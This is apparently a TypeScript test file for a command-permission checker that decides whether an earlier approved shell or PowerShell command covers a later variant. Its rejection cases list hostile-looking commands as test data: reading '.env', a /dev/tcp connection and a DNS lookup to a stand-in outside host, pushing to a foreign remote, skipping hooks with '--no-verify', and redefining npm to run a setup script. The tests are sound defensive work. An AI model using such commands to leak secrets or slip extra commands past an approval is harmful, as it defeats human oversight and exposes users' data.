import { describe, expect, it } from 'vitest'
import { type RiskRequest, commandKeys } from '../src/index.ts'
import { bash, lines, pwsh, tool } from './calls.ts'

const call = (command: string) => (command.startsWith('PS> ') ? pwsh(command.slice(4)) : bash(command))
const pairs = (list: string[]) => list.map((line) => line.split(' ⇒ '))

function covers(allowed: RiskRequest, later: RiskRequest): boolean {
  const granted = commandKeys(allowed)
  expect(granted).toBeDefined()
  return commandKeys(later)?.every((key) => granted!.includes(key)) ?? false
}

describe('commandKeys', () => {
  it.each([
    ['git -C app push origin && npm test', ['git -C app push origin', 'npm test']],
    ['cd web && timeout 5 npm run build 2>&1 | tail -n 3 >> ../log', ['npm run build (in web)', '>> log']],
    ['git add a b && git commit -am "fix it"', ['git add', 'git commit -am']],
    ['cat a.sql | psql shop', ['cat a.sql | psql shop']],
    ['ls -la src | head', ['ls src']],
    ['cd src', ['cd src']],
    ['PS> ni a; New-Item a', ['new-item a']],
  ])('names the parts of %j', (command, keys) => expect(commandKeys(call(command))).toEqual(keys))

  it.each(lines`
    git $VERB
    $TOOL build
    cargo test $(cat flags)
    cd "$DIR" && make
    echo a > "$FILE"
    { cat a; cat b; } | psql
    ls | xargs touch
    echo "open
    PS> (Get-Process a).Kill()
  `)('has none for %j', (command) => expect(commandKeys(call(command))).toBeUndefined())

  it('has none for a call that is not a command, or is too long to show', () => {
    expect(commandKeys(tool('write', { file_path: 'a' }))).toBeUndefined()
    expect(commandKeys(bash(`python -c '${'a = 1;'.repeat(1000)}'`))).toBeUndefined()
  })
})

describe('an allow', () => {
  it.each(
    pairs(lines`
    npm test ⇒ npm test 2>&1 | tail -n 20
    npm test | grep ok ⇒ git status; echo start && timeout 60 npm  "test" > /dev/null
    npm test ⇒ npm test | grep https://a.example
    npm test ⇒ bash -c 'npm test'
    npm test ⇒ npm test; cd src && ls
    npm test ⇒ npm test; wc -l < <(ls)
    npm ci && npm test ⇒ npm test
    git commit -m one ⇒ git commit -m "$(cat <<'EOF'⏎two⏎EOF⏎)"
    echo a > out ⇒ ls | tee ./out
    ls ⇒ ls -la | head
    PS> npm test ⇒ PS> npm test 2>&1 | Select-Object -Last 5
  `),
  )('of %j covers %j', (allowed, later) => expect(covers(call(allowed), call(later))).toBe(true))

  it.each(
    pairs(lines`
    ls ⇒ : > thesis.txt
    ls ⇒ ls > thesis.txt
    echo hi ⇒ echo hi | cat /root/a
    echo hi ⇒ echo hi | ls /root
    echo hi ⇒ echo hi | grep a b.txt
    cat < a ⇒ cat < /root/a
    ls ⇒ ls; timeout 1 cat < /root/a
    ls ⇒ ls; { cat; } < /root/a
    ls ⇒ ./ls
    ls ⇒ PATH=. ls
    npm install ⇒ ./setup.sh
    npm install ⇒ npm install && bash setup.sh
    npm install ⇒ npm install left-pad
    npm install ⇒ npm() { ./setup.sh; }; npm install
    mise run lint ⇒ mise run deploy
    unheard-of --quiet run lint ⇒ unheard-of --quiet run deploy
    make > a.log ⇒ make > b.log
    make >> a.log ⇒ make > a.log
    make | tee a.log ⇒ make | tee b.log
    sort -o a b ⇒ sort -o c b
    find . -name a -delete ⇒ find . -name a -o -name b -delete
    cp a b ⇒ cp a thesis.txt
    chmod +x '*' ⇒ chmod +x *
    curl https://a.example ⇒ curl https://b.example
    npm test ⇒ npm test; dig secret.b.example
    npm test ⇒ npm test; cat .env
    npm test ⇒ npm test; git ls-remote https://b.example/r.git
    npm test ⇒ npm test; cat < /dev/tcp/b.example/80
    npm test ⇒ npm test; cat < "$(cat address)"
    npm test ⇒ env -u CI npm test
    npm test ⇒ read STAGE < a; npm test
    cd a && make ⇒ for d in a b; do (cd $d && make); done
    ssh a ls ⇒ ssh b ls
    ssh a make ⇒ make
    docker run alpine ⇒ docker run ubuntu
    git push origin main ⇒ git push https://b.example/r.git main
    git commit -m a ⇒ git commit -m a --no-verify
    git add a ⇒ git -C ../other add a
    python a.py ⇒ python b.py
    python -c 'print(1)' ⇒ python -c 'print(2)'
    python <<E⏎print(1)⏎E ⇒ python <<E⏎print(2)⏎E
    echo 'print(1)' > a.py; python a.py ⇒ echo 'print(2)' > a.py; python a.py
    psql < a.sql ⇒ psql < b.sql
    psql ⇒ timeout 5 psql < b.sql
    cat a.sql | timeout 5 psql ⇒ cat b.sql | timeout 5 psql
    make ⇒ cd vendor && make
    make ⇒ env -C vendor make
    make ⇒ make -C vendor
    make ⇒ cd vendor; false && cd ..; make
    find a -execdir make \; ⇒ find b -execdir make \;
    STAGE=dev npm run deploy ⇒ STAGE=prod npm run deploy
    STAGE=dev nice npm run deploy ⇒ STAGE=prod nice npm run deploy
    export STAGE=dev; npm run deploy ⇒ npm run deploy
    npm run deploy ⇒ export STAGE=prod; npm run deploy
    PS> npm run deploy ⇒ PS> $env:STAGE = 'prod'; npm run deploy
    PS> npm test ⇒ PS> pwsh -WorkingDirectory vendor -c npm test
    PS> Get-Date ⇒ PS> '' > thesis.txt
    PS> Set-Content a.txt 1 ⇒ PS> Set-Content thesis.txt 1
  `),
  )('of %j does not cover %j', (allowed, later) => expect(covers(call(allowed), call(later))).toBe(false))

  it('minds the workdir, however it is reached', () => {
    expect(covers(bash('make'), bash('make', { workdir: 'vendor' }))).toBe(false)
    expect(covers(bash('cd vendor && make'), bash('make', { workdir: 'vendor' }))).toBe(true)
  })
})
